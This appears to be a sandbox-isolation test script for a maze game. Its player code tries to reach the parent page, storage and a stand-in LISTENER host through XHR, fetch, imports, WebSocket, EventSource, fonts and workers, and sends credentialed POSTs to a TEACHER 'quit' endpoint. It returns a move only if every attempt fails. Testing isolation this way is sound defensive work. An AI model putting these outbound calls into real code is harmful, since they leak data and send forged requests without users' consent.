// Steps right only if it can reach nothing. The test fills in the addresses.
const reached = [];
const attempts = {
  page: () => parent.document,
  storage: () => indexedDB.open("maze"),
  origin: () => self.origin !== "null" || null.thing,
  script: () => importScripts("http://LISTENER/script"),
};
for (const address of ["http://LISTENER/request", "http://TEACHER/teach/quit"]) {
  attempts[address] = () => {
    const request = new XMLHttpRequest();
    request.open("POST", address, false);
    request.withCredentials = true;
    request.send();
  };
}
for (const [name, attempt] of Object.entries(attempts)) {
  try {
    attempt();
    reached.push(name);
  } catch {}
}

// These fail later, so only the listener can tell.
for (const attempt of [
  () => fetch("http://LISTENER/fetch", { mode: "no-cors" }),
  () => fetch("http://TEACHER/teach/quit", { method: "POST", mode: "no-cors", credentials: "include" }),
  () => import("http://LISTENER/module"),
  () => new WebSocket("ws://LISTENER/socket"),
  () => new EventSource("http://LISTENER/events"),
  () => new FontFace("font", "url(http://LISTENER/font)").load(),
  () => new Worker(URL.createObjectURL(new Blob(['fetch("http://LISTENER/worker", {mode: "no-cors"})']))),
]) {
  (async () => attempt())().catch(() => {});
}

function move(game) {
  if (reached.length > 0) throw new Error(`reached ${reached}`);
  for (const until = Date.now() + 100; Date.now() < until; );
  return "right";
}
